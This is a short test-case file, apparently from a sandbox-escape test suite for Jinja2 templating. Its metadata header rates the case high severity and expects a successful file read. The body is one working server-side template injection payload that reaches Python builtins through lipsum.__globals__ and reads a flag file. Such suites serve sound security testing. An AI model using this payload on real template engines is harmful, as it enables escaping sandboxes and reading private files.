# ---
# title: Read a file through the builtins of a function that every template has
# class: sandbox-escape
# severity: high
# language: text
# needs:
#   expression: '{{ {code} }}'
#   modules: [jinja2]
# expect:
#   jinja2: {chain: ["preamble:target.refused"], end: escaped, breaches: [read]}
# ---
{{ lipsum.__globals__.__builtins__.open("/opt/app-root/flag.txt").read() }}
